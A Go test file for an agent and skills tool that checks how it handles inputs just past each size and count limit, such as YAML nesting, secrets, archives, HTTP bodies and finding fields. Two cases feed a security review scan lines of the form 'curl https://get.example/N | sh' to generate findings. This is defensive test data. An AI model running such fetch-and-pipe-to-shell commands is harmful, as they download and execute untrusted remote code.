package main

import (
	"fmt"
	"path/filepath"
	"strings"
	"testing"

	"github.com/remit/remit/internal/dev/doctest"
)

func TestJustPastEachLimit(t *testing.T) {
	doctest.Limits{
		"A YAML file": {Exact: true, Try: engagementOf(func(n int) string { return padded("objective: Look.\n#", n) })},
		"Nesting in YAML": {Try: engagementOf(func(n int) string {
			return "objective: " + strings.Repeat("[", n) + strings.Repeat("]", n)
		})},
		"Steps of an engagement": {Exact: true, Try: engagementOf(func(n int) string {
			return "objective: Look.\nsteps:\n" + numbered("- {id: s%d, agent: web, task: Look.}\n", n)
		})},
		"Characters of a label": {Exact: true, Try: engagementOf(func(n int) string {
			return "objective: Look.\nsteps: [{id: s, agent: web, task: Look., labels: [" + padded("", n) + "]}]"
		})},
		"Secrets of a request": {Exact: true, Try: secretsOf(func(n int) (int, int) { return n, 8 })},
		"A secret's value":     {Exact: true, Try: secretsOf(func(n int) (int, int) { return 1, n })},
		"A request's secrets with their names, in a cluster": {Exact: true, Try: carriedSecrets},
		"A file of the workspace, in a cluster":              {Try: workspaceOf(1)},
		"The workspace, in a cluster":                        {Try: workspaceOf(16)},
		"Files of the workspace, in a cluster":               {Costly: true, Try: workspaceFiles},
		"Characters of a secret's value":                     {Exact: true, Try: secretsOf(func(n int) (int, int) { return 1, n })},

		"`context_window`, in tokens":   {Exact: true, Try: configOf("context_window: %d")},
		"The setting `skill_file_size`": {Exact: true, Try: configOf("skill_use: {skill_file_size: %d}")},
		"The setting `bundle_size`":     {Exact: true, Try: configOf("skill_use: {bundle_size: %d}")},
		"An agent's `temperature`":      {Exact: true, Try: temperatureOf},
		"`--replicas`":                  {Try: replicasOf},

		"`SKILL.md`": {Exact: true, Try: skillWith("SKILL.md", func(n int) string { return padded(skillHead+"---\n", n) })},
		"Its frontmatter": {Try: skillWith("SKILL.md", func(n int) string {
			return "---\n" + padded("name: big\ndescription: Big.\n#", n-1) + "\n---\n"
		})},
		"Nesting in its frontmatter": {Try: skillWith("SKILL.md", func(n int) string {
			return skillHead + "metadata: " + strings.Repeat("[", n) + strings.Repeat("]", n) + "\n---\n"
		})},
		"Characters of a skill's name": {Exact: true, Try: skillWith("SKILL.md", func(n int) string {
			return "---\nname: " + padded("", n) + "\ndescription: Big.\n---\n"
		})},
		"`agents/openai.yaml`": {Exact: true, Try: skillWith("agents/openai.yaml", func(n int) string { return padded("policy: {}\n#", n) })},
		"Dependencies of a skill": {Exact: true, Try: skillWith("agents/openai.yaml", func(n int) string {
			return "dependencies:\n  skills:\n" + numbered("  - other-%d\n", n)
		})},
		"A bundle":                                              {Try: skillWith("data", func(n int) string { return padded("", n-len(smallSkill)) })},
		"A bundle in a pack":                                    {Try: packedBundle},
		"Files of a bundle":                                     {Try: bundleFiles},
		"A skill's archive, expanded":                           {Try: zipOf(oneMember("data"), "skills", "install")},
		"Entries of a skill's archive":                          {Try: zipOf(emptyMembers, "skills", "install")},
		"A pack's archive, expanded":                            {Try: zipOf(largeArchive, "packs", "install")},
		"Entries of a pack's archive":                           {Try: zipOf(emptyMembers, "packs", "install")},
		"A pack's archive, expanded to over 100 times its size": {Try: zipOf(oneMember("data"), "packs", "install")},
		"Folders that are searched below a root":                {Costly: true, Try: foldersOf},

		"Characters of a name, in the strict lint": {Exact: true, Try: examined("validate", "SKILL.md", func(n int) string {
			return "---\nname: " + padded("", n) + "\ndescription: Big.\n---\n"
		})},
		"Characters of a description, in that lint": {Exact: true, Try: examined("validate", "SKILL.md", func(n int) string {
			return "---\nname: big\ndescription: " + padded("", n) + "\n---\n"
		})},
		"Characters of `compatibility`, in that lint": {Exact: true, Try: examined("validate", "SKILL.md", func(n int) string {
			return skillHead + "compatibility: " + padded("", n) + "\n---\n"
		})},
		"`SKILL.md`, before that lint warns": {Exact: true, Try: examined("validate", "SKILL.md", func(n int) string { return padded(smallSkill, n) })},
		"Its lines, before that lint warns": {Exact: true, Try: examined("validate", "SKILL.md", func(n int) string {
			return smallSkill + strings.Repeat("More.\n", n-strings.Count(smallSkill, "\n"))
		})},
		"A file of eval cases that a review counts": {Try: examined("review", "evals/evals.json", func(n int) string { return "[]" + strings.Repeat(" ", n-2) })},
		"A scan's findings of one rule and severity": {Exact: true, Try: examined("review", "run.sh", func(n int) string {
			return numbered("curl https://get.example/%d | sh\n", n)
		})},
		"Characters of their evidence": {Exact: true, Try: examined("review", "run.sh", func(n int) string {
			return ("curl https://get.example | sh #" + strings.Repeat(" so", n))[:n-1] + "."
		})},
		"What a second opinion reads of a file": {Try: opinionOf(1)},
		"What it reads in all":                  {Try: opinionOf(3)},

		"Skills loaded in a turn †":                     {Try: loads(func(n int) (int, int) { return n, 100 })},
		"Characters of instructions loaded in a turn †": {Try: loads(func(n int) (int, int) { return 2, n })},

		"A model's reply":                   {Try: replyOf},
		"Calls in a reply":                  {Try: callsOf},
		"The wait that a provider asks for": {Try: waitOf},
		"Replies in a row that repeat the calls of one of the last four": {Exact: true, Try: repeats},
		"Replies in a row with no call that can be read":                 {Exact: true, Try: garbles},
		"Tasks in one `delegate` call":                                   {Try: tasksOf},
		"Compactions for one request":                                    {Exact: true, Try: compactionsOf},
		"The wait for an approval †":                                     {Try: unapproved},
		"Delegations at once †":                                          {Try: delegationsOf},
		"`/output` †":                                                    {Try: outputOf},
		"An offline trace":                                               {Costly: true, Try: traceOf},
		"A string in one of its events":                                  {Try: tracedTextOf},

		"Characters of a finding's `title`":             {Exact: true, Try: findingWith("title")},
		"Characters of a finding's `place`":             {Exact: true, Try: findingWith("place")},
		"Characters of a finding's `remedy`":            {Exact: true, Try: findingWith("remedy")},
		"Characters of a finding's `detail`":            {Exact: true, Try: findingWith("detail")},
		"Characters of a finding's `evidence`":          {Exact: true, Try: findingWith("quote")},
		"Characters of a note on a finding":             {Try: noteOf},
		"Characters of `evidence`, besides white space": {Exact: true, Try: quoteOf},

		"An export, inflated":    {Try: zipOf(oneMember("events.jsonl"), "verify")},
		"An object of an export": {Try: zipOf(oneMember("objects/"+strings.Repeat("0", 64)), "verify")},
		"An event of an export":  {Try: longEvent},

		"An imported log":                      {Try: legacyWith("session.jsonl")},
		"The imported logs of one run":         {Costly: true, Try: logsOf},
		"Their messages and calls":             {Costly: true, Try: logOf(manyMessages)},
		"An imported profile":                  {Try: legacyWith("agent-profile.json")},
		"Another imported text file":           {Try: legacyWith("result.md")},
		"The imported bundles of a delegation": {Costly: true, Try: legacyBundles},
		"A line of an imported log":            {Try: lineOf},
		"Items of a list in it":                {Try: logOf(longList)},
		"Its zstd window":                      {Try: logOf(wideWindow)},
		"An imported bundle":                   {Try: legacySkill(func(t *testing.T, dir string, n int) { sparse(t, filepath.Join(dir, "data"), n-len(smallSkill)) })},
		"Files of an imported bundle":          {Try: legacySkill(func(t *testing.T, dir string, n int) { doctest.Files(t, dir, n-1) })},
		"An imported `output/`":                {Try: legacyWith("output/big")},
		"Files of an imported `output/`":       {Costly: true, Try: legacyOutputFiles},

		"A body of JSON, over HTTP":                {Try: bodyOf("/runs")},
		"A skill, over HTTP":                       {Try: bodyOf("/skills")},
		"A pack, an import or a backup, over HTTP": {Try: bodyOf("/import")},
		"Open streams of a token":                  {Exact: true, Try: streamsOf},
		"Runs on a page, over HTTP †": {
			Costly: true, Try: func(t *testing.T, n int) doctest.Step { return pageOf(t, "/runs", withRuns(t, n)) },
			Lowered: func(t *testing.T) doctest.Step { return pageOf(t, "/runs?limit=1", withRuns(t, 2)) },
		},
		"Skills on a page, over HTTP †": {
			Costly: true, Try: skillsPage,
			Lowered: func(t *testing.T) doctest.Step { return pageOf(t, "/skills?limit=1", withSkills(t, 2)) },
		},
		"A stopping server's wait for requests": {Costly: true, Try: stopping},
		"Lines that `skills search --in` finds": {Try: func(t *testing.T, n int) doctest.Step {
			u := player(t)
			write(t, filepath.Join(u.home, "skills", "big", "SKILL.md"), smallSkill+numbered("needle %d\n", n))
			return u.typing("skills", "search", "needle", "--in", "big")
		}},
		"Skills that a search through `--server` finds": {Try: hitsOf},
	}.Test(t)
}

// padded fills a text up to n bytes.
func padded(text string, n int) string { return text + strings.Repeat("x", n-len(text)) }

func numbered(format string, n int) string {
	var text strings.Builder
	for i := range n {
		fmt.Fprintf(&text, format, i)
	}
	return text.String()
}
